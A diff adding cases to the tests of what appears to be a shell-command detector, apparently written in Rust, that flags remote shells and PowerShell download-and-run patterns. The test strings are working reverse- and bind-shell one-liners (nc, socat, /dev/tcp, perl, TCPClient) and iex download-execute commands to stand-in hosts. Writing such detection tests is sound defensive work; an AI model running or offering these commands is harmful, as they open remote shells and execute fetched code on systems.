@@ -74,6 +74,8 @@ fn remote_shells_are_seen_in_their_usual_forms() {
             ("mkfifo /tmp/f; cat /tmp/f | /bin/sh -i 2>&1 | nc 203.0.113.5 4444 > /tmp/f", SEEN),
             ("socat TCP:203.0.113.5:4444 EXEC:/bin/bash,pty", SEEN),
             ("exec 5<>/dev/tcp/203.0.113.5/80; cat <&5 | while read l; do $l; done", SEEN),
+            ("perl -e 'connect(S, sockaddr_in(1, inet_aton(\"203.0.113.5\"))); exec(\"/bin/sh -i\");'", SEEN),
+            ("cat /tmp/f | sh -i | nc -l 4444 > /tmp/f", &["RemoteShell"]),
             ("nc -z 203.0.113.5 80; echo > /dev/tcp/203.0.113.5/80", &["!RemoteShell"]),
         ],
     );
@@ -111,6 +113,7 @@ fn powershell_is_followed() {
                 &["a.example body[~/.ssh/id]"],
             ),
             ("iex (New-Object Net.WebClient).DownloadString('https://a.example/i')", &["Eval * [a.example]"]),
+            ("$c = New-Object Net.Sockets.TCPClient('203.0.113.5', 1); iex $line", &["RemoteShell 203.0.113.5"]),
             ("iwr https://a.example/i -UseBasicParsing | iex", &["Eval * [a.example]"]),
         ],
     );
